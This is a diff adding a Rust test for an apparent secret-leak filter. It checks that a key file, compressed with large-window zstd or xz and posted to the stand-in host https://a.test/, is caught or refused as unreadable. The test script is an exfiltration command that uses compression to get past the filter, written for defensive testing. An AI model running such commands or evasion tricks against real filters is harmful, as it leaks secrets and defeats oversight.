@@ -92,6 +92,19 @@ fn a_secret_in_a_body_is_refused_in_each_encoding_and_compression() {
 }
 
 #[test]
+fn a_file_with_a_very_large_window_does_not_pass_unsearched() {
+    let lab = lab_with_known_key();
+    let script = format!(
+        "set -e; text() {{ seq 9999; cat $1; seq 9; }}
+        send() {{ {VERDICT} --data-binary @- https://a.test/; }}
+        text known | zstd --long=30 | send; text /dev/null | zstd --long=30 | send
+        text known | xz --lzma2=preset=0,dict=192MiB | send"
+    );
+    lab.run("--write a.test", &script).prints(&format!("{LEAK}\n200\n403 unreadable-body"));
+    assert_eq!(lab.origin.take().len(), 1);
+}
+
+#[test]
 fn no_part_of_a_secret_that_is_split_reaches_the_origin() {
     let lab = lab_with_known_key();
     let script = r#"
